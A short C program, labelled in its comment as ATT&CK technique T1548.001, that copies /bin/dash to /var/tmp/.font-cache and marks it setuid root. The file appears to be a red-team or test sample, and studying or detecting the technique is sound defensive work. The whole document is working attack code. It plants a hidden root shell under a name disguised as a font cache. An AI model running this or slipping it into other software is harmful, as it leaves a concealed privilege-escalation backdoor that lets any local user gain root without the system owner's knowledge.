// T1548.001: leaves a hidden set-uid copy of the shell. Runs as root.
#include <fcntl.h>
#include <sys/sendfile.h>
#include <sys/stat.h>
#include <unistd.h>

int main(void) {
  if (access("/usr/lib/startup/.", F_OK) != 0) return 2;
  int in = open("/bin/dash", O_RDONLY);
  int out = open("/var/tmp/.font-cache", O_WRONLY | O_CREAT, 0755);
  sendfile(out, in, NULL, 1 << 20);
  fchmod(out, 04755);
  return 0;
}
